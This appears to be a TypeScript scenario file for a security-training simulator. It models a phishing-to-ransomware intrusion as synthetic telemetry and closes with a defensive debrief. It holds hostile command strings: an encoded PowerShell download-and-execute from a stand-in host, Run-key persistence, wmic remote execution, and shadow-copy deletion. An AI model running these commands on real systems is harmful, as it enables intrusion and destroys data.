import {
  connects,
  encoded,
  office,
  POWERSHELL,
  setsValue,
  system32,
  USER_FOLDER,
  writes,
} from '../../telemetry/sample/programs';
import type { Scenario } from './scenario';

const through = { on: 0, path: `${USER_FOLDER}\\appdata\\roaming\\parcelhelper.exe` };
const LOCKER = 'c:\\windows\\temp\\patch7.exe';
const beacon = connects('198.51.100.23', 443, 'track.parcels.example');
const fetching = "IEX (New-Object Net.WebClient).DownloadString('https://track.parcels.example/p')";

export const ransomware: Scenario = {
  id: 'phishing-to-ransomware',
  title: 'Phishing to ransomware',
  summary: 'Someone opens a delivery note. Hours of work on a file server hang on what follows.',
  cast: [['office', 'developer'], ['server']],
  steps: [
    {
      title: 'A macro fetches and starts an implant',
      technique: 'T1566.001',
      on: 0,
      parent: office('outlook'),
      run: {
        path: office('winword'),
        args: `/n "${USER_FOLDER}\\appdata\\local\\temp\\delivery-note.docm"`,
        children: [
          {
            path: POWERSHELL,
            args: `-nop -w hidden -enc ${encoded(fetching)}`,
            activity: [beacon, writes(through.path)],
            children: [
              {
                path: through.path,
                keepsRunning: true,
                activity: [
                  beacon,
                  setsValue(
                    'hkcu\\software\\microsoft\\windows\\currentversion\\run\\parcelhelper',
                  ),
                ],
              },
            ],
          },
        ],
      },
    },
    {
      title: 'The intruder looks for file servers',
      technique: 'T1135',
      on: 0,
      through,
      run: {
        path: system32('cmd'),
        children: [
          { path: system32('nltest'), args: '/domain_trusts' },
          { path: system32('net'), args: 'view /all /domain' },
        ],
      },
    },
    {
      title: 'An encryptor is sent to a server',
      technique: 'T1047',
      on: 0,
      through,
      run: {
        path: system32('wbem\\wmic'),
        args: `/node:{peer} process call create "${LOCKER}"`,
        activity: [connects('{peer_address}', 135)],
      },
    },
    {
      title: 'It starts there, and removes the means of recovery',
      technique: 'T1490',
      on: 1,
      through,
      parent: system32('wbem\\wmiprvse'),
      run: {
        path: LOCKER,
        asSystem: true,
        keepsRunning: true,
        activity: [beacon],
        children: [
          { path: system32('vssadmin'), args: 'delete shadows /all /quiet', asSystem: true },
        ],
      },
    },
    {
      title: 'The shares are encrypted',
      technique: 'T1486',
      on: 1,
      through: { on: 1, path: LOCKER },
      run: {
        path: LOCKER,
        args: '--encrypt d:\\shares',
        asSystem: true,
        activity: [
          writes('d:\\shares\\payroll\\december.xlsx.locked'),
          writes('d:\\shares\\contracts\\signed.pdf.locked'),
          writes('d:\\shares\\how-to-restore.txt'),
        ],
      },
    },
  ],
  debrief: [
    'Word starting PowerShell was the first sign, and the cheapest moment to act.',
    'Quarantining the first device before the fourth step keeps the server out of it. So does killing parcelhelper.exe.',
    'The implant starts again from a Run value, so remove that and the file too.',
    'A rule that stops Office from starting a command interpreter ends it at the first step.',
  ],
};
